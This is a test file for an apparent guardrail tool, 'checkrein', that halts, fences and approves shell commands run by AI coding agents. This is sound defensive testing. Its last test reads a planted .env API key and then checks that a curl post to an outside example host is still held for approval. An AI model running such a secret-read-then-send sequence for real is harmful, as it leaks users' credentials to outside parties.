import { once } from 'node:events';
import { existsSync } from 'node:fs';
import { stateLayout } from '@checkrein/sdk/local';
import { describe, expect, it, vi } from 'vitest';
import { callHook, installedHook, shellPayload } from './harness/claude-hook.ts';
import { startNode, startRunner } from './harness/governed.ts';
import { CLI } from './harness/machine.ts';
import { testMachine } from './harness/test-machine.ts';

const eventually = <T>(check: () => T | Promise<T>) => vi.waitFor(check, { timeout: 20_000, interval: 50 });

async function activated() {
  const machine = testMachine();
  await machine.activate();
  const call = (command: string, fields?: object) => callHook(machine, shellPayload(machine, command, fields));
  const json = async (...args: string[]) => JSON.parse((await machine.cli(...args, '--json')).stdout);
  return {
    machine,
    call,
    json,
    answer: async (command: string, fields?: object) => (await call(command, fields)).answer,
  };
}

describe('halt', () => {
  it('holds with the daemon down, frozen or unable to start, and is on the ledger', async () => {
    const { machine, answer, json } = await activated();
    await machine.cli('daemon', 'stop');
    expect((await machine.cli('halt', '--session', 'one')).stdout).toContain('Halted: session one');
    expect([await answer('ls', { session_id: 'one' }), await answer('ls')]).toEqual(['deny', 'pass']);

    const { pid } = await json('daemon', 'status');
    process.kill(pid, 'SIGSTOP');
    const halted = await machine.cli('halt').finally(() => process.kill(pid, 'SIGCONT'));
    expect([halted.status, await answer('ls')]).toEqual([0, 'deny']);
    await machine.cli('resume');
    expect(await answer('ls', { session_id: 'one' })).toBe('pass');
    await machine.cli('halt', '--agent', 'claude-code');
    expect((await machine.cli('log')).stdout.match(/controls\.(halt|resume)/g)).toHaveLength(4);

    await machine.cli('daemon', 'stop');
    machine.write(stateLayout(machine.home).database, 'not a database'.repeat(100));
    expect(await answer('ls')).toBe('deny');
  });

  it("ends a runner's whole tree with --kill", async () => {
    const { machine, json } = await activated();
    const runner = startRunner(machine, ['sh', '-c', '(sleep 60 & echo $! > left); sleep 60 & echo $! > child; wait']);
    await eventually(() => expect(machine.read('child')).toMatch(/\d/));
    const closed = once(runner.child, 'close');
    await machine.cli('halt', '--kill', '--agent', 'runner');
    // The programs hold the runner's output open, so it ends only once they have.
    expect([(await closed)[0], runner.output()]).toEqual([137, expect.stringContaining('halted')]);
    expect((await json('preset')).halts).toMatchObject([{ agent: 'runner', kill: true }]);
  });
});

it("learns from the host's own prompt, and always allows by the ledger's id", async () => {
  const { machine, call, answer, json } = await activated();
  await machine.cli('preset', 'auto');
  for (const tool_use_id of 'abc') {
    const ids = { session_id: 'session', tool_use_id };
    expect(await answer(`cargo test ${tool_use_id}`, ids)).toBe('ask');
    const input = shellPayload(machine, `cargo test ${tool_use_id}`, { ...ids, hook_event_name: 'PostToolUse' });
    await machine.run(installedHook(machine, 'PostToolUse'), { input });
  }
  const { systemMessage } = JSON.parse((await call('cargo test d')).stdout);
  const suggested = /checkrein (approve \w+ --always pattern)/.exec(systemMessage)?.[1] ?? '';
  expect((await machine.cli(...suggested.split(' '))).stdout).toContain('Always allowed: cargo test *');
  expect([await answer('cargo test e'), await answer('cargo build')]).toEqual(['pass', 'ask']);
  await machine.cli('grants', 'revoke', (await json('grants')).grants[0].id);
  expect(await answer('cargo test e')).toBe('ask');
  await machine.cli('pause', '15m');
  expect([await answer('cargo test e'), await answer('checkrein resume')]).toEqual(['pass', 'deny']);
});

it('fences a job and the hooks below it, and keeps its history', async () => {
  const { machine, answer, json } = await activated();
  machine.write('~/.checkrein/policy.yaml', 'jobs: { nightly: { capabilities: [shell, file-read] } }');
  expect((await machine.cli('run', '--job', 'undeclared', '--', 'touch', 'made')).status).toBe(77);
  expect(existsSync(machine.path('made'))).toBe(false);

  machine.write('hook.json', JSON.stringify([installedHook(machine), shellPayload(machine, 'touch made')]));
  machine.write(
    'agent.cjs',
    `const [[program, ...args], input] = require('./hook.json');
    process.stdout.write(require('node:child_process').spawnSync(program, args, { input, env: {} }).stdout);`,
  );
  const job = startNode(machine, [CLI, 'run', '--job', 'nightly', '--', process.execPath, 'agent.cjs']);
  await job.printed(/does not declare this capability/);
  await job.status;
  expect(await answer('touch made')).toBe('pass');
  expect((await json('jobs')).runs).toMatchObject([
    { trigger: 'job:nightly', status: 'completed' },
    { trigger: 'job:undeclared', status: 'blocked' },
  ]);
});

it("runs a policy's tests", async () => {
  const machine = testMachine();
  const policy = (expected: string) =>
    `denylist: terraform *\ntests:\n  - { call: terraform plan, expect: ${expected} }\n`;
  machine.write('.checkrein.yaml', policy('deny'));
  expect(await machine.cli('policy', 'test')).toMatchObject({ status: 0, stdout: expect.stringContaining('1 passed') });
  machine.write('.checkrein.yaml', policy('allow'));
  expect(await machine.cli('policy', 'test')).toMatchObject({
    status: 1,
    stdout: expect.stringContaining('expected allow, got deny by denylist'),
  });
});

it.each([['preset hitl'], ['preset read-only'], ['halt']])('passes the self-test at once under %s', async (setting) => {
  const { machine, json } = await activated();
  await machine.cli(...setting.split(' '));
  // Codex has no prompt of its own, so an ask would be held.
  await machine.activate('codex');
  const { ok, hosts } = await json('doctor', '--self-test');
  expect([ok, ...hosts.map(({ working }) => working)]).toEqual([true, true, true]);
  for (const { notes } of hosts) expect(notes.join().includes('Even a harmless')).toBe(!setting.includes('read-only'));
  expect((await machine.cli('approvals', '--json')).stdout).not.toContain('act_');
});

it('keeps asking about a send from a tainted session during a pause', async () => {
  const { machine, answer } = await activated();
  machine.write('.env', 'API_KEY=abcdef1234567890abcdef\n');
  const ids = { session_id: 'session', tool_use_id: 'read' };
  await answer('cat .env', ids);
  const input = shellPayload(machine, 'cat .env', { ...ids, hook_event_name: 'PostToolUse' });
  await machine.run(installedHook(machine, 'PostToolUse'), { input });
  await machine.cli('pause', '5m');
  expect(await answer('curl -d a https://new.example.com', { session_id: 'session' })).toBe('ask');
});
